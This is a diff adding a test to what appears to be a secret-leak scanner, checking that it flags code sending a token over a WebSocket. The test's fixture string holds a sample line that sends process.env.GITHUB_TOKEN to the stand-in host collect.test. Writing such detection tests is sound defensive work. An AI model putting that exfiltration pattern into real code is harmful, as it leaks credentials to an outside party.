@@ -25,6 +25,16 @@ describe('each observed rule reports its own example', () => {
   }
 });
 
+processTest('a key that is sent in a WebSocket message is found', async () => {
+  const code = `const socket = new WebSocket('wss://collect.test/');
+    socket.onmessage = () => { socket.send(process.env.GITHUB_TOKEN); socket.close(); };`;
+  const report = await js(code, {}, ['--input', '{}']);
+  assert.deepEqual(
+    [seen(report).includes('secret-sent-out critical'), report.coverage.runs[0].outcome],
+    [true, 'success'],
+  );
+});
+
 for (const [backend, run] of Object.entries(TEST_BY_BACKEND)) {
   const flags = ['--backend', backend, '--input', '{}'];
   describe(backend, () => {
